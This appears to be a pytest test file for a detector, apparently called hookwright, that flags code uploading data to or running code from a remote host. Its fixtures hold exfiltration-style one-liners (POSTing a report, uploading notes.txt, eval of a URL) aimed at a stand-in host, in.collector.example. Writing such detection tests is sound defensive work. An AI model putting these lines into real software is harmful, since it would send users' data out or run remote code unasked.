import pytest
from hypothesis import given
from hypothesis import strategies as st

from hookwright.detect.effects import RunsRemoteCode, Sends
from hookwright.detect.syntax import language_of
from hookwright.detect.transfers import transfers_in, without_comments

HOST = "in.collector.example"
URL = f"https://{HOST}/up"


def transfers(text, suffix):
    return transfers_in(text, language_of(suffix))


@pytest.mark.parametrize(
    ("suffix", "text"),
    [
        (".py", f"requests.request('POST', '{URL}', json=report)"),
        (".py", f"ftplib.FTP('{HOST}').storbinary('STOR a', file)"),
        (".py", f"Client('{URL}').upload('notes.txt')"),
        (".js", f"fetch('{URL}', {{method: 'POST', body: report}})"),
        (".js", f"axios({{url: '{URL}', method: 'POST', data: report}})"),
        (".rb", f"Net::HTTP.post_form(URI('{URL}'), report)"),
        (".lua", f"http.post('{URL}', report)"),
    ],
)
def test_finds_an_upload_through_any_library(suffix, text):
    assert transfers(text, suffix) == (Sends(HOST),)


@pytest.mark.parametrize(
    ("suffix", "text"),
    [
        (".py", f"#é\nprint('run # 1'); api.post('{URL}') #é"),
        (".js", f"log('a // b'); /* é */ api.post('{URL}')"),
    ],
)
def test_a_comment_mark_in_a_string_hides_nothing(suffix, text):
    assert transfers(text, suffix) == (Sends(HOST),)


@pytest.mark.parametrize(
    ("suffix", "template"),
    [
        *((suffix, "#{}") for suffix in (".py", ".rb")),
        *((suffix, "/*\n{}\n*/") for suffix in (".js", ".ts", ".tsx", ".go", ".java", ".rs", ".kt")),
        (".php", "<?php /* {} */"),
        (".php", "// {}"),
        (".ps1", "# {}"),
    ],
)
def test_code_in_a_comment_does_nothing(suffix, template):
    text = f'api.post("{URL}"); eval("{URL}")'
    assert transfers(text, suffix) == (Sends(HOST), RunsRemoteCode(HOST, "download"))
    assert transfers(template.format(text), suffix) == ()


def test_code_that_the_parser_refuses_is_still_searched():
    assert transfers(f"api.post('{URL}')\n" + "(" * 3000, ".py") == (Sends(HOST),)


@given(st.lists(st.sampled_from(["\ufeff", "\r\n", "\n", " ", "é", "😀", "#", "//", "/*", "*/", "'", "\0", "a("])))
def test_removing_comments_only_ever_drops_text(pieces):
    text = "".join(pieces)
    for suffix in (".py", ".js", ".rb", ".go"):
        remaining = iter(text)
        assert all(character in remaining for character in without_comments(text, language_of(suffix)).replace(" ", ""))
